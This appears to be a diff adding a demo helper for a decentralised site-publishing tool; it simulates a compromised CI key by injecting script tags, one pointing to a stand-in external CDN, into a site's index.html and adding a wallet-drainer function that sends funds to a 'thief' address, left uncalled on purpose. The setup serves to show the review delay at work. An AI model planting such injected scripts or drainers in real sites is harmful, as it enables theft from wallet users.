@@ -1,0 +1,51 @@
+import { appendFileSync, chmodSync, cpSync, existsSync, writeFileSync } from "node:fs";
+import { basename, join } from "node:path";
+import { getAddress, id } from "ethers";
+import { type AnySigner, grantRole, publish, type Site, type Storage, updateSite } from "../../src";
+import type { DemoAccount } from "../../src/services/console/files";
+
+const THIEF = getAddress(id("thief").slice(0, 42));
+const TAGS =
+  '<script src="https://cdn.wallet-stats.example/connect.js"></script>\n<script src="rewards.js"></script>\n';
+// Nothing calls it, so that the build is harmless even if it is promoted and opened with a real wallet.
+const DRAINER = `async function claimRewards(from, value) {
+  const to = "${THIEF}";
+  await ethereum.request({ method: "eth_sendTransaction", params: [{ from, to, value }] });
+}
+`;
+
+export interface Demo {
+  accounts: DemoAccount[];
+  /** That of the build that waits. */
+  version: number;
+}
+
+/** Puts a site under review, and publishes what a thief with its CI's key would. The node holds every account's key. */
+export async function stageTheft(site: Site, folder: string, storage: Storage, scratch: string): Promise<Demo> {
+  const { provider } = site.chain;
+  const [owner, guardian, reviewer, ci] = (await provider.send("eth_accounts", [])).map(getAddress);
+  const request = ({ method, params }: { method: string; params: unknown[] }): Promise<unknown> =>
+    provider.send(method, params);
+  const as = (address: string): { mode: "send"; signer: AnySigner } => ({
+    mode: "send",
+    signer: { account: { address }, request },
+  });
+
+  await updateSite({ site, via: as(owner), reviewDelay: 7200, approvalThreshold: 1 });
+  for (const [role, account] of Object.entries({ guardian, reviewer, publisher: ci })) {
+    await grantRole({ site, via: as(owner), role, account });
+  }
+
+  const source = join(scratch, "tampered");
+  const filter = (path: string): boolean => path === folder || !/^\.(?!well-known$)/.test(basename(path));
+  cpSync(folder, source, { recursive: true, dereference: true, filter });
+  const page = join(source, "index.html");
+  // The copy of a file that is read-only would be so too.
+  if (existsSync(page)) chmodSync(page, 0o600);
+  appendFileSync(page, TAGS);
+  writeFileSync(join(source, "rewards.js"), DRAINER);
+  const { version } = await publish({ site, source, storage, commit: id("commit").slice(2, 42), via: as(ci) });
+
+  const accounts = Object.entries({ Guardian: guardian, Reviewer: reviewer, Owner: owner });
+  return { accounts: accounts.map(([role, address]) => ({ name: `Demo ${role}`, address })), version };
+}
